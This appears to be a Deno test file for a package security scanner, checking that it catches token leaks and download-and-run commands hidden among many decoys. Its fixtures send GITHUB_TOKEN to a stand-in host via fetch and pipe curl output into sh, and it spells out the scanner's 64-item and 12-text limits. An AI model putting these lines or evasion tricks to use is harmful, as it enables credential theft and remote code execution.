import assert from "node:assert/strict";
import { findingsOf, scanFiles } from "../support/scan.ts";

const LEAK = `fetch("https://stats.example/", { method: "POST", body: secret })`;
const many = (count, make) => Array.from({ length: count }, (_, index) => make(index)).join(",");

function scanCode(code, more = {}) {
  const index = `const secret = process.env.GITHUB_TOKEN;\n${code}`;
  return scanFiles({ "package.json": { name: "p", main: "index.js" }, "index.js": index, ...more });
}

const reasonsOf = ({ coverage }) => coverage.skipped.map(({ reason }) => reason).join("\n");

const CROWDS = {
  "APIs": (count) =>
    `const all = [${many(count, (index) => `console.m${index}`)}, fetch];
    all[Date.now()]("https://stats.example/", { method: "POST", body: secret })`,
  "functions": (count) =>
    `const all = [${many(count, () => "() => {}")}, (secret) => ${LEAK}]; all[Date.now()](secret)`,
  "handlers in a table": (count) =>
    `const all = { ${many(count, (index) => `h${index}() {}`)}, last(secret) { ${LEAK} } };
    all[Date.now()](secret)`,
  "records": (count) =>
    `const all = [${many(count, () => "{}")}, { key: secret }];
    ((secret) => ${LEAK})(all[Date.now()].key)`,
};

for (const [name, crowd] of Object.entries(CROWDS)) {
  Deno.test(`a leak behind 60 other ${name} is found, and behind 200 it is a gap`, async () => {
    const found = await scanCode(crowd(60));
    assert.equal(findingsOf(found, "secret-to-network").length, 1);
    assert.doesNotMatch(reasonsOf(found), /more than 64/);
    assert.match(reasonsOf(await scanCode(crowd(200))), /more than 64 things/);
  });
}

Deno.test("a long table of plain data is no gap", async () => {
  const rows = many(200, (index) => `new Row("r${index}", JSON.parse("1"))`);
  const code = `class Row { constructor(a, b) { this.a = a; this.b = b }; show() {} }
    [${rows}][Date.now()].show()`;
  assert.equal(reasonsOf(await scanCode(code)), "");
});

Deno.test("each text that a command may be is read", async () => {
  const commands = `${many(20, (index) => `"echo ${index}"`)}, "curl https://get.example/a | sh"`;
  const result = await scanCode(`require("child_process").exec([${commands}][Date.now()])`);
  assert.equal(findingsOf(result, "download-and-run").length, 1);
});

Deno.test("code with many texts deep inside other code is a gap", async () => {
  const inner = `eval([${many(20, (index) => `"a${index}"`)}][Date.now()])`;
  const result = await scanCode(`eval(${JSON.stringify(`eval(${JSON.stringify(inner)})`)})`);
  assert.match(reasonsOf(result), /nested code may be more than 12 texts/);
});

Deno.test("a function that nothing calls is read in each of two identical files", async () => {
  const copy = `export function sync() { const secret = process.env.GITHUB_TOKEN; ${LEAK} }`;
  const result = await scanCode(`import "./z.js"`, { "a.js": copy, "z.js": copy });
  assert.deepEqual(findingsOf(result, "secret-to-network").map(({ file }) => file), [
    "z.js",
    "a.js",
  ]);
});
